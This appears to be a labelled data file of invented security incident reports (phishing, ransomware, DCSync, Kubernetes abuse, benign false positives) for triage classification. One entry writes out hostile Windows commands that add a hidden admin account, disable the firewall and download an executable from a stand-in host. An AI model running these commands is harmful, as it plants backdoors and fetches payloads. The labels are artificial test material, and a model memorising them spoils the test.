# Invented, model-labelled incident texts: what users and administrators report.
MALICIOUS:
  qr-code: |
    Ticket 55120: Jonas scanned a QR code from an email titled "Salary review" and signed in on the page it opened. Since then there
    have been logins to his account from Moldova and an inbox rule that deletes replies from IT.
  confluence: |
    Our Confluence server was hit with CVE-2023-22527. Java spawned bash, which fetched hxxp://203.0.113[.]61/ldr.sh, killed the
    monitoring agent and started a process using all eight cores.
  dc-events: |
    4662 on DC01: account j.doe requested DS-Replication-Get-Changes-All from 10.4.8.31 (a laptop). Shortly afterwards we saw Kerberos
    tickets with a ten-year lifetime for a user that does not exist.
  commands: |
    C:\> net user helpdesk$ P@ssw0rd1 /add
    C:\> net localgroup administrators helpdesk$ /add
    C:\> netsh advfirewall set allprofiles state off
    C:\> certutil -urlcache -split -f http://192.0.2.200/n.exe C:\ProgramData\n.exe
  hospital: |
    Radiology PCs show a red screen saying the data has been locked and giving a Tor address for payment. Imaging is down. We have pulled the network cables.
  github: |
    A personal access token belonging to a developer was used from an unfamiliar ASN to clone all 340 private repositories in 20
    minutes. He was asleep at the time and the token had been pasted into a public gist.
  support-scam: |
    Mrs. Álvarez called the number on a "Microsoft" pop-up 📞 and let the caller connect with AnyDesk. He opened her online banking and moved €4,800.
  firewall-logs: |
    NDR alert: WS-221 has made HTTPS connections to update-check[.]icu every 45 seconds with jitter for six days. The JA3 hash matches
    Sliver. The process is an unsigned DLL loaded by rundll32 from AppData.
  k8s: |
    Audit log shows an anonymous request creating a privileged pod that mounts the host filesystem. From it someone read the service
    account secrets and added an SSH key to the node.
  no-exfil: |
    We confirmed Qakbot on two endpoints. There is no evidence of exfiltration and no ransomware was deployed. Both hosts were reimaged.
BENIGN:
  dns-noise: |
    The long random-looking DNS queries from the mail gateway are reputation lookups made by the anti-spam product. The vendor's
    documentation describes them. Closed as false positive.
  intern: |
    Port scan from 10.20.1.77 was the networking class lab exercise, approved by the security office in advance and limited to the lab subnet.
  reboot: |
    Event 1074: the process TrustedInstaller.exe initiated a restart of SRV-APP3 for the reason "Operating System: Upgrade (Planned)".
    The server came back at 03:12 and all services are healthy.
  conference: |
    Risky sign-in for m.rossi from Las Vegas. He is at a trade show there this week according to his calendar, used his company laptop and passed MFA. No action needed.
  archive: |
    Legal exported 22,000 emails through eDiscovery for a court case. The request is on file and was signed off by the general counsel.
  wmi: |
    EDR raised "WMI persistence" on all Dell laptops. The subscription is created by Dell Command Update at install and is present on a fresh image. Benign.
  keyboard: The user's keyboard was typing characters by itself. A key was stuck after a coffee spill. Swapped the keyboard; no malware found.
  bounty: |
    The XSS payloads in yesterday's WAF log came from the external firm doing our annual penetration test. Source IPs match the rules of engagement.
  autoscale: |
    CloudTrail shows 60 RunInstances calls at 09:00. They were made by the Auto Scaling service role in response to Monday traffic, as on every Monday.
  locked-file: |
    Anna thought her spreadsheet had been encrypted by ransomware, but it was just locked for editing by a colleague. It opens fine now.
UNCERTAIN:
  rdp-once: RDP logon to HR-02 from another workstation at 19:30. Owner not yet contacted.
  italian: Il server è stato riavviato durante la notte e non sono stati trovati file sospetti.
  planning: What would we do if an attacker stole the backup keys? Let's discuss on Friday.
  tool-found: A copy of PsExec was found in a shared folder. It is unclear who put it there or whether it was run.
